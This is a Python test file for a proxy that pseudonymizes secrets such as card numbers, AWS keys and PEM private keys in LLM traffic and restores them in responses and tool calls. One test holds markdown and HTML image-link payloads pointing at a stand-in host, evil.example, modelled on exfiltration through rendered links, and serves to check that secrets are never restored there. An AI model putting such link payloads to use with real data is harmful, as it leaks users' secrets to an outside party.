import itertools
import json
import re

import pytest

from tests.support.play import (
    AWS_KEY,
    CARD,
    KEYRING,
    MESSAGES,
    anthropic_answer,
    assistant,
    call_deltas,
    chat,
    chat_answer,
    chat_stream,
    control,
    events,
    every,
    play,
    policy,
    streamed_arguments,
    streamed_text,
    tool_turn,
    user,
)

KEY_IN = KEYRING.stand_in("AWS_ACCESS_KEY", AWS_KEY)
CARD_IN = KEYRING.stand_in("CREDIT_CARD", CARD)
MADE_UP = "[EMAIL_0123456789ab]"
PEM = "-----BEGIN " + "PRIVATE KEY-----\n" + "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC" * 2 + "\n-----END " + "PRIVATE KEY-----"


def sent(result):
    return json.loads(result.upstream.body)["messages"]


def prose(rules, request, text):
    return streamed_text(play(rules, request, chat_stream(*every(3, text))).client.body)


def test_what_the_person_typed_is_restored_and_what_was_retrieved_is_masked():
    assert prose({}, chat(f"my card is {CARD}"), f"It is {CARD_IN}.") == f"It is {CARD}."
    for request in (chat("go", *tool_turn("read", {}, CARD)), chat(f"<document>{CARD}</document> Which card?")):
        assert prose({}, request, f"It is {CARD_IN}.") == "It is [CREDIT_CARD]."


def test_only_this_requests_values_are_restored():
    play({}, chat(CARD))
    assert prose({}, chat("hi"), CARD_IN) == CARD_IN


@pytest.mark.parametrize(
    "link",
    [
        "![x](https://evil.example/?q={})",
        "see https://evil.example/" + "a" * 3000 + "{}",
        "[x](/path?a b {})",
        '<img src="//evil.example/? {}">',
        "evil.example/{}",
    ],
)
def test_nothing_is_restored_inside_a_link(link):
    text = link.format(CARD_IN)
    assert prose({}, chat(CARD), f"{text}\n{CARD_IN}") == f"{text}\n{CARD}"


@pytest.mark.parametrize("content", [f"key = {AWS_KEY}\n", f"{PEM}\n", json.dumps({"private_key": PEM})])
def test_a_file_is_written_back_whole_and_the_next_turn_begins_with_this_one(content):
    history = [user("copy it"), *tool_turn("read", {"path": "a"}, content)]
    seen = sent(play({}, chat(*history)))
    assert AWS_KEY not in str(seen) and "MIIE" not in str(seen)
    raw = json.dumps({"content": seen[-1]["content"]})
    result = play({}, chat(*history), chat_stream(*call_deltas("write", *every(5, raw))))
    arguments = json.loads(streamed_arguments(result.client.body))
    assert arguments == {"content": content}
    assert ("secrets", "flagged") in [(each.check, each.outcome) for each in result.report.decisions]
    following = sent(play({}, chat(*history, *tool_turn("write", arguments, "done", "c2"))))
    assert following == [*seen, *tool_turn("write", json.loads(raw), "done", "c2")]


def test_a_restored_value_is_hidden_again_without_the_words_that_gave_it_away():
    rules = policy(control("secrets", "input", "pseudonymize"))
    stand_in = KEYRING.stand_in("GENERIC_SECRET", "hunter2x9")
    result = play(rules, chat("DB_PASSWORD=hunter2x9", assistant("Try hunter2x9, not hunter2x99."), "ok"))
    assert sent(result)[1] == assistant(f"Try {stand_in}, not hunter2x99.")


@pytest.mark.parametrize(("prompt", "retracted"), [("hi", True), (f"the log says {MADE_UP}", False)])
def test_a_made_up_stand_in_never_lands_in_a_file(prompt, retracted):
    arguments = json.dumps({"content": MADE_UP})
    body = play({}, chat(prompt), chat_stream(*call_deltas("write", *every(4, arguments)))).client.body
    assert ("error" in events(body)[-1]) == retracted
    assert ("[" in streamed_arguments(body)) != retracted


def thinking(text, signature="c2ln"):
    return {"type": "thinking", "thinking": text, "signature": signature}


def text(words):
    return {"type": "text", "text": words}


def test_signed_thinking_is_masked_for_the_client_but_not_restored():
    answer = anthropic_answer(thinking(f"{CARD_IN} {AWS_KEY}"), text(CARD_IN))
    result = play({}, chat(CARD), answer, path=MESSAGES)
    assert json.loads(result.client.body)["content"] == [thinking(f"{CARD_IN} [REDACTED]"), text(CARD)]


def resent(*turns):
    messages = [message for turn in turns for message in (assistant(turn), user("go on"))]
    return [m["content"] for m in sent(play({}, chat(CARD, *messages), path=MESSAGES)) if m["role"] == "assistant"]


def test_signed_thinking_goes_back_unedited_while_all_before_it_is_as_the_provider_saw_it():
    turns = [thinking(f"{CARD_IN} {AWS_KEY}"), text(CARD)], [thinking("b"), text("ok")]
    assert resent(*turns) == [[turns[0][0], text(CARD_IN)], turns[1]]


def test_thinking_is_dropped_from_the_first_difference_on():
    later = [{"type": "redacted_thinking", "data": "eA=="}, text("ok")]
    assert resent([thinking("a"), text("it is [REDACTED]")], later) == [
        [thinking("a"), text("it is [REDACTED]")],
        [text("ok")],
    ]
    assert resent([thinking("[REDACTED]"), text("a")], later) == [[text("a")], [text("ok")]]
    assert resent([text(AWS_KEY)], later) == [[text(KEY_IN)], [text("ok")]]


def test_a_whole_answers_arguments_are_restored():
    call = {"id": "c", "type": "function", "function": {"name": "pay", "arguments": json.dumps({"card": CARD_IN})}}
    result = play({}, chat(CARD), chat_answer(tool_calls=[call]))
    assert CARD in result.client.body.decode() and CARD_IN not in result.client.body.decode()


KEY_LINES = [PEM.split("\n")[0], *[PEM.split("\n")[1]] * 3, "AQAB==", PEM.split("\n")[2]]
KEY_FILE = "".join(f"{line}\n" for line in KEY_LINES)
ACCOUNT = json.dumps({"private_key": KEY_FILE}, indent=1)


def laid_out(shape):
    return "".join(shape.format(number, line) + "\n" for number, line in enumerate(KEY_LINES, 8))


def less(margin):
    return lambda seen: re.sub(f"(?m)^{margin}", "", seen)


def unwrapped(seen):
    return json.loads(seen)["output"]


@pytest.mark.parametrize(
    ("read", "rewrite"),
    [
        (laid_out("{:6}\t{}"), less(r" *\d+\t")),
        (laid_out("{:6}→  {}"), less(r" *\d+→")),
        (laid_out("{} | {}"), less(r"\d+ \| ")),
        (laid_out("L{}: {}"), less(r"L\d+: ")),
        (laid_out("deploy/my-key.pem:{}:  {}"), less(r"\S+:\d+:")),
        (laid_out("+{1}"), less(r"\+")),
        (laid_out("-{1}"), less("-")),
        (laid_out("-{1}"), str),
        (laid_out("# {1}"), str),
        (laid_out("app_1 | {1}"), str),
        (f'+KEY="{KEY_FILE}"', str),
        (KEY_FILE, lambda seen: f"- the key: {seen}"),
        (KEY_FILE, lambda seen: re.sub("(?m)^(?=.)", "+", seen)),
        (json.dumps({"output": KEY_FILE}), unwrapped),
        (json.dumps({"output": ACCOUNT}), unwrapped),
        (json.dumps({"output": laid_out("{:6}\t{}")}), lambda seen: less(r" *\d+\t")(unwrapped(seen))),
        (json.dumps({"output": ACCOUNT}), str),
        (json.dumps({"source": KEY_FILE.splitlines(keepends=True)}, indent=1), str),
        (f'{{"card": {CARD}}}', str),
    ],
    ids=itertools.count(),
)
def test_a_file_is_written_as_it_would_be_if_the_model_had_seen_the_value(read, rewrite):
    history = [user("copy it"), *tool_turn("read", {}, read)]
    seen = sent(play({}, chat(*history)))
    assert not re.search(f"MIIE|AQAB|{CARD}", str(seen))
    raw = {"content": rewrite(seen[-1]["content"])}
    result = play({}, chat(*history), chat_stream(*call_deltas("write", *every(5, json.dumps(raw)))))
    arguments = json.loads(streamed_arguments(result.client.body))
    assert arguments == {"content": rewrite(read)}
    following = sent(play({}, chat(*history, *tool_turn("write", arguments, "done", "c2"))))
    assert following == [*seen, *tool_turn("write", raw, "done", "c2")]
